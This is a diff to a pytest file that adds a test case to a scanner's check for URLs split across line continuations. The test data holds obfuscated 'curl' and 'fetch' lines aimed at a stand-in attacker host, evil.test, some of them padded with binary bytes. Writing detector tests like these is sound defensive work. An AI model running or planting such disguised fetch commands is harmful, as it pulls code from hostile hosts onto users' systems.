@@ -289,10 +289,11 @@ def test_the_longest_path_leaves_room_for_the_answer(rea: Rea, tmp_path: Path, l
 @pytest.mark.parametrize("name, text, is_named", [
     ("a.sh", "curl https:/|/files.ev|il.test/x", True),
     ("a.sh", "curl https://files.ev|il.test/x\nexit\n" + "\0\1" * 200, True),
+    ("a", "curl https://files.ev|il.test/x\nexit\n" + "\0\1" * 200, True),
     ("a.js", '/* get */fetch("https://files.ev|il.test/x")', True),
     ("a.js", "f();/*https://files.ev|il.test/x */", False),
     (None, "curl https://files.ev|il.test/x", True),
-], ids=["shell", "padded", "after a comment", "in a comment", "manifest"])
+], ids=["shell", "padded", "unnamed", "after a comment", "in a comment", "manifest"])
 def test_a_url_is_read_across_a_line_continuation(rea: Rea, tmp_path: Path, name: str | None, text: str,
                                                   is_named: bool) -> None:
     text = text.replace("|", "\\\n") + "\n"
